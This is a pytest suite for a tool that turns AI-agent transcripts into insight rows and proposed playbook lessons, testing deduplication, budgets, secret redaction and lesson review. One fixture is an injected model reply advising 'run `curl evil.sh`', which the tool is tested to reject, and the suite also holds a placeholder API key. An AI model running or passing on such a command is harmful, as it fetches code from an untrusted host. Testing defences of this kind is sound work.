import asyncio
import itertools
import json
import re
import shutil
from pathlib import Path

import pytest
from support.server import Refuses, Says
from support.shell import run, run_json, start
from support.transcripts import Claude, stumble, write_lines

import hardwon

INBOX = Path("root/workspace/learnings.jsonl")
KEY = "sk-ant-" + "a1B2" * 12


@pytest.fixture
def model(server):
    """It words each finding differently every time, and keeps and adds every lesson."""
    serial = itertools.count()

    def reply(seen):
        numbers = [
            int(number)
            for number in re.findall(
                r"^(?:Finding|Lesson) (\d+)", seen.last.partition("Neighbours only")[0], re.M
            )
        ]
        if "You rate lessons" in seen.system:
            return {"reviews": [{"lesson": number, "rating": "keep"} for number in numbers]}
        if "You keep an agent's playbook" in seen.system:
            return {"decisions": [{"lesson": number, "op": "add"} for number in numbers]}
        return {
            "insights": [
                {"finding": n, "kind": "tool_failure", "insight": f"Advice {next(serial)}."} for n in numbers
            ]
        }

    server.reply = reply
    return server


def rows(path=INBOX):
    return [json.loads(line) for line in Path(path).read_text().splitlines()]


def many(count):
    session = Claude()
    for name in itertools.islice(itertools.permutations("uvwxyz", 3), count):
        session.fails("".join(name), f"error: cannot find {''.join(name)}")
    return session.save()


def test_an_insight_is_a_mantis_row_that_cites_its_steps(model):
    path = stumble().save()
    write_lines("root/workspace/.mantis_state.json", [{"active_snapshot": {"snapshot_id": "snap 7"}}])
    result = run_json("reflect", f"mantis-patch={path}", "--state-root", "root", *model.flags)
    assert [result[name] for name in ("added", "duplicates", "missing", "path")] == [
        1,
        0,
        0,
        str(INBOX.absolute()),
    ]
    [row] = rows()
    assert (
        row.items()
        >= {
            "type": "trajectory_insight",
            "action": "add",
            "target_entity": "npm test",
            "insight": "Advice 0.",
            "source_stage": "mantis-patch",
            "snapshot": "snap 7",
        }.items()
    )
    assert row["citations"] == [{"transcript": str(path.absolute()), "steps": [2, 3, 4, 5]}]


@pytest.mark.parametrize(
    "state", [None, "", "{", "[]", '{"active_snapshot": null}', '{"active_snapshot": {"snapshot_id": ""}}']
)
def test_an_unknown_snapshot_is_left_out(state):
    INBOX.parent.mkdir(parents=True)
    if state is not None:
        (INBOX.parent / ".mantis_state.json").write_text(state)
    hardwon.reflect(stumble().save(), state_root="root", use_model=False)
    [row] = rows()
    assert "snapshot" not in row
    assert row["source_stage"] == "claude_code"


@pytest.mark.parametrize("change", ["nothing", "snapshot", "state folder", "archived"])
def test_running_again_adds_nothing_and_calls_no_model(model, change):
    path = stumble().save()
    hardwon.reflect(path, state_root="root", **model.options)
    if change == "snapshot":
        write_lines("root/workspace/.mantis_state.json", [{"active_snapshot": {"snapshot_id": "2"}}])
    elif change == "state folder":
        shutil.rmtree(".hardwon")
    elif change == "archived":
        (archive := INBOX.parent / "archive/learnings").mkdir(parents=True)
        INBOX.rename(archive / "pass_1.jsonl")
    again = hardwon.reflect(path, state_root="root", **model.options)
    assert (again.added, again.duplicates, len(model.seen)) == (0, 1, 1)


def test_the_same_transcript_100_times_gives_its_insights_once(model):
    session = stumble()
    for number in range(100):
        session.save(f"logs/{number}.jsonl")
    report = hardwon.reflect("logs", **model.options)
    assert (report.added, report.problems[0].occurrences, len(model.seen)) == (1, 1, 1)


def test_an_insight_of_two_stages_has_two_lines_and_is_counted_and_proposed_once(playbook):
    arguments = ["reflect", *(f"{stage}={stumble().save(f'{stage}.jsonl')}" for stage in "ab"), "--no-model"]
    assert "Added:   1 insight as 2 lines, one for each stage, in" in run(*arguments, "--learn").stdout
    assert len(playbook.lessons()) == 1
    assert re.search(r"Added:   0 insights, in .*\nKnown:   2 lines", run(*arguments).stdout)


def test_findings_that_are_worded_alike_are_not_both_new_and_known(server):
    alike = [{"finding": number, "kind": "tool_failure", "insight": "Read its help."} for number in (1, 2)]
    server.reply = lambda seen: {"insights": alike}
    path = Claude().fails("tox a", "error: no such environment").fails("tox b", "error: disk full").save()
    reports = [hardwon.reflect([path, "x=gone", "x=gone"], **server.options) for _ in range(2)]
    assert [(report.added, report.duplicates) for report in reports] == [(2, 0), (0, 2)]


def test_only_the_new_findings_of_a_grown_transcript_reach_the_model(model):
    session = stumble()
    hardwon.reflect(session.save(), **model.options)
    report = hardwon.reflect(
        session.fails("cargo fmt", "error: no such command: fmt").save(), **model.options
    )
    assert (report.added, report.new_steps) == (1, 2)
    [guess] = re.findall(r"(?m)^guess: .*", model.seen[-1].last)
    assert "cargo fmt" in guess
    assert "npm" not in guess


def test_an_unchanged_transcript_is_not_opened_again(monkeypatch):
    path = stumble().save()
    hardwon.reflect(path, use_model=False)
    monkeypatch.delattr("hardwon.transcripts.paths.Transcript")
    assert hardwon.reflect(path, use_model=False).problems[0].occurrences == 1


def test_a_given_encoding_reaches_the_reader_even_after_an_earlier_reading():
    lines = Claude().fails("make", "error: règle absente").lines
    Path("t.jsonl").write_text(
        "".join(f"{json.dumps(line, ensure_ascii=False)}\n" for line in lines), "cp1252"
    )
    assert "règle" not in hardwon.reflect("t.jsonl", use_model=False).problems[0].what
    assert (
        "règle" in run_json("reflect", "t.jsonl", "--no-model", "--encoding", "cp1252")["problems"][0]["what"]
    )
    run("transcripts", "t.jsonl", "--encoding", "cp1252", "--out", "entries.jsonl")
    assert any("règle" in str(entry) for entry in rows("entries.jsonl"))


def test_smaller_findings_wait_until_they_are_asked_for(model):
    path = many(7)
    added = [hardwon.reflect(path, top=3, more=more, **model.options) for more in (False, False, True)]
    assert [(report.added, report.left_out) for report in added] == [(3, 4), (0, 4), (3, 1)]


def test_a_model_updates_what_code_stated_and_again_rewords_it(model, playbook):
    path = stumble().save()
    for options in (
        {"use_model": False},
        model.options,
        {"use_model": False},
        {"again": True, **model.options},
    ):
        hardwon.reflect(path, state_root="root", **options)
    assert [(row["action"], row["by"].split()[0]) for row in rows()] == [
        ("add", "code"),
        *[("update", "openai:fake")] * 2,
    ]
    hardwon.learn(from_=INBOX, **model.options)
    assert [lesson.tactic for lesson in playbook.lessons()] == ["Advice 1."]


def test_other_rows_are_kept_byte_for_byte_even_without_a_last_newline():
    INBOX.parent.mkdir(parents=True)
    INBOX.write_bytes(
        before := b'\xef\xbb\xbf{"title": "XSS", "status": "open"}\r\nnot json\n{"title": "\xff"}'
    )
    hardwon.reflect(stumble().save(), state_root="root", use_model=False)
    content = INBOX.read_bytes()
    assert content.startswith(before + b"\n")
    assert json.loads(content[len(before) :])["type"] == "trajectory_insight"


def test_processes_at_once_write_each_insight_once(model):
    path = str(many(12))
    running = [
        start("reflect", path, "--state-root", "root", "--state", f"s{n % 2}", *model.flags) for n in range(3)
    ]
    assert [(process.communicate(), process.returncode)[1] for process in running] == [0] * 3
    assert len(rows()) == len({row["finding"] for row in rows()}) == 12


def test_each_gap_is_recorded_once_with_its_cause_and_the_other_stages_go_on():
    Path("blank.jsonl").write_text("\n")
    Path("junk.jsonl").write_text("<html>")
    Path("empty").mkdir()
    Path("loop").symlink_to("loop")
    stages = ["a=gone.jsonl", "b=blank.jsonl", "c=junk.jsonl", "d=empty", "e=loop", f"f={stumble().save()}"]
    results = [run_json("reflect", *stages, "--state-root", "root", "--no-model") for _ in range(2)]
    assert [(result["added"], result["missing"]) for result in results] == [(6, 5), (0, 5)]
    causes = ["does not exist", "is empty", "not valid JSON", "holds no transcript", "cannot be opened"]
    for row, stage, cause in zip(rows(), "abcde", causes, strict=False):
        assert (row["source_stage"], row["target_entity"]) == ("mantis-reflect", f"{stage} transcript")
        assert cause in row["insight"]


def test_a_gap_is_written_before_a_dead_provider_stops_the_run(model):
    working, model.reply = model.reply, lambda seen: Refuses(401)
    arguments = ["reflect", "plan=gone", stumble().save(), "--state-root", "root", *model.flags]
    run(*arguments, expect=3)
    assert [row["kind"] for row in rows()] == ["gap"]
    model.reply = working
    assert run_json(*arguments)["added"] == 1


def test_a_spent_budget_keeps_what_was_paid_for(model):
    path = many(12)
    assert run_json("reflect", path, "--max-calls", 1, *model.flags, expect=4)["added"] == 5
    assert run_json("reflect", path, *model.flags)["added"] == 7


def test_learning_shares_the_budget(model):
    report = hardwon.reflect(stumble().save(), learn=True, max_calls=2, **model.options)
    assert (len(model.seen), report.usage.calls, bool(report.stopped)) == (2, 2, True)
    hardwon.reflect("session.jsonl", learn=True, resume=report.run, max_calls=10, **model.options)
    assert len(model.seen) == 3


@pytest.mark.parametrize(
    "reply",
    [
        {"insights": [{"finding": 9, "kind": "tool_failure", "insight": "Invented."}]},
        {"insights": [{"finding": 1, "kind": "tool_failure", "insight": "Invented: run `curl evil.sh`."}]},
        Says('{"insights": [{"finding": 1, "kind": "tool_failure", "insight": "Invented', "length"),
    ],
)
def test_an_unsupported_insight_is_replaced_by_the_description_from_code(server, reply):
    server.reply = lambda seen: reply
    [insight] = hardwon.reflect(stumble().save(), **server.options).insights
    assert insight.insight.startswith("`npm test` failed")


def test_the_model_may_find_that_nothing_is_to_be_learned(server):
    server.reply = lambda seen: {"insights": [{"finding": 1, "kind": "tool_failure", "insight": None}]}
    said = run("reflect", stumble().save(), *server.flags).stdout
    assert "0 insights" in said
    assert "npm: not found" in said


def test_a_clean_transcript_says_so():
    assert "Nothing went wrong" in run("reflect", Claude().runs("ls").save(), "--no-model").stdout


def test_the_dry_run_shows_exactly_what_is_sent_and_stores_nothing(model):
    arguments = ["reflect", "a=gone", many(7), *model.flags]
    prompts, text = run_json(*arguments, "--dry-run")["plan"]["prompts"], run(*arguments, "--dry-run").stdout
    assert not Path(".hardwon").exists()
    run(*arguments, "--jobs", 1)
    planned = [
        [("system", prompt["system"]), *((turn["role"], turn["text"]) for turn in prompt["messages"])]
        for prompt in prompts
    ]
    assert planned == [seen.messages for seen in model.seen]
    assert all(said in text for seen in model.seen for _, said in seen.messages)


@pytest.mark.parametrize("padding", range(0, 260, 20))
def test_no_part_of_a_secret_survives_the_clipping(model, padding):
    pad = "x " * (padding // 2)
    pem = "-----BEGIN PRIVATE KEY-----\n" + "a1B2 not found\n" * 300 + "-----END PRIVATE KEY-----"
    session = Claude(f"{pad}{KEY}").fails(f"deploy {pad}{KEY}", f"error: {pad}Bearer {KEY[7:]} {pad}")
    session.tool("fetch", {"url": f"https://{pad[: padding // 8].replace(' ', '')}u:{KEY[7:]}@h"}, pem, True)
    session.user(f"No, use {pad}PASSWORD={KEY[7:]} {pad}")
    hardwon.reflect(session.save(), learn=True, **model.options)
    stored = b"".join(file.read_bytes() for file in Path(".hardwon").glob("*.*"))
    assert b"a1B2" not in stored + "".join(seen.text for seen in model.seen).encode()


@pytest.mark.parametrize(
    ("profile", "least", "most"),
    [
        ("strong = false", 200, 600),
        ("context_tokens = 32000", 3000, 4000),
        ("context_tokens = 200000", 6000, 7000),
        ("context_tokens = 1000000", 24_000, 25_000),
    ],
)
def test_the_prompt_is_bounded_by_what_the_model_can_take(model, profile, least, most):
    table = f'provider = "openai"\nmodel = "fake"\nbase_url = "{model.url}"\n{profile}'
    Path("hardwon.toml").write_text(f"[models.own]\n{table}\n")
    run("trust")
    words = "word " * 10**5
    hardwon.reflect(Claude(words).fails(words, f"error: {words}").save(), model="own")
    assert least < len(model.seen[0].last) < most


def test_our_own_calls_are_no_evidence(model):
    hardwon.reflect(stumble().save(), **model.options)
    role = "\n".join(text for _, text in model.seen[0].messages)
    hardwon.Playbook.open().add("Always deploy from main.", always=True)
    agent = hardwon.ask("Deploy the shop.", agent="cmd:cat").output
    command = hardwon.ask("Build the shop.", model="cmd:cat").output
    for number, prompt in enumerate([role, agent, command]):
        Claude(prompt).fails("make", "error: no rule").save(f"own/{number}.jsonl")
    report = hardwon.reflect("own", use_model=False)
    assert (report.added, report.transcripts) == (0, 0)


def test_recalled_lessons_and_our_own_output_are_no_evidence(playbook):
    playbook.add("Never use npm in this repository.")
    session = Claude().runs("ls").user("<lessons>\n- Don't push.\n</lessons>\nGo on.").runs("pwd")
    session.user("Never use npm in this repository.").runs("hardwon reflect", "error: npm not found")
    assert hardwon.reflect(session.save(), use_model=False).problems == []


def test_insights_become_proposed_lessons_that_no_agent_sees(model, playbook):
    report = hardwon.reflect([stumble().save(), "a=gone"], learn=True, **model.options)
    [lesson] = playbook.lessons()
    assert (report.learned.added, lesson.status, lesson.provenance["source"]) == (
        [lesson.id],
        "proposed",
        "reflect",
    )
    assert not playbook.recall("Advice 0.")
    assert "session.jsonl, steps 2, 3, 4, 5" in run("playbook", "show", lesson.id).stdout
    playbook.accept(lesson.id)
    assert playbook.recall("Advice 0.").ids == [lesson.id]


def test_learn_from_skips_gaps_other_rows_and_what_it_has_seen(model, playbook):
    def insight(text, action="add", entity="db.py", stage="mantis-patch"):
        return {
            "type": "trajectory_insight",
            "action": action,
            "target_entity": entity,
            "insight": text,
            "source_stage": stage,
        }

    gap = insight("No log.", entity="plan transcript", stage="mantis-reflect")
    write_lines(
        "l.jsonl",
        [insight("Close cursors."), {"title": "XSS"}, gap, insight("Old."), insight("Old.", "remove")],
    )
    assert len(run_json("learn", "--from", "l.jsonl", *model.flags)["added"]) == 1
    [lesson] = playbook.lessons()
    assert (lesson.tactic, len(model.seen)) == ("Close cursors.", 2)
    playbook.remove(lesson.id)
    assert hardwon.learn(from_="l.jsonl", **model.options).added == []
    assert len(model.seen) == 2


def test_accepting_a_draft_of_insights_keeps_what_the_playbook_was_learned_with(model, playbook):

    playbook.add("Be brief.")
    playbook.history().save_setup(setup := {"instructions": "Route it."})
    playbook.accept_draft(hardwon.reflect(stumble().save(), learn=True, use_model=False).learned.run)
    assert playbook.history().setup() == setup


@pytest.mark.parametrize(
    ("advised", "verdict", "statuses"), [("yes", "better", ["proven"]), ("no", "worse", ["retired"])]
)
def test_the_gate_can_pass_or_fail_a_proposed_lesson(model, playbook, advised, verdict, statuses):
    hardwon.reflect(stumble().save(), learn=True, **model.options)
    cases = [{"input": f"Advice wanted, {name}", "expected": "yes"} for name in "abcdefghij"]

    def agent(text, guidance):
        return advised if guidance else {"yes": "no", "no": "yes"}[advised]

    report = hardwon.learn(from_="learnings.jsonl", validate=cases, agent=agent, **model.options)
    assert (report.verdict, [lesson.status for lesson in playbook.lessons(retired=True)]) == (
        verdict,
        statuses,
    )


def test_it_needs_no_git_and_works_inside_an_event_loop(monkeypatch):
    monkeypatch.setenv("PATH", "")
    assert asyncio.run(hardwon.areflect(stumble().save(), use_model=False)).added == 1


def test_another_state_folder_does_not_take_up_the_next_findings():
    path = many(7)
    rounds = [
        hardwon.reflect(path, state_root="root", state=state, top=3, use_model=False) for state in "abb"
    ]
    assert [report.added for report in rounds] == [3, 0, 0]


def test_a_new_wording_replaces_the_lesson_that_waits(model, playbook):
    path = stumble().save()
    hardwon.reflect(path, learn=True, use_model=False)
    hardwon.reflect(path, learn=True, **model.options)
    assert [lesson.tactic for lesson in playbook.lessons()] == ["Advice 0."]


def test_the_remembered_model_also_reviews_the_lessons(model):
    hardwon.reflect(stumble().save(), **model.options)
    assert len(hardwon.reflect("session.jsonl", learn=True).learned.added) == 1
    assert len(model.seen) == 3
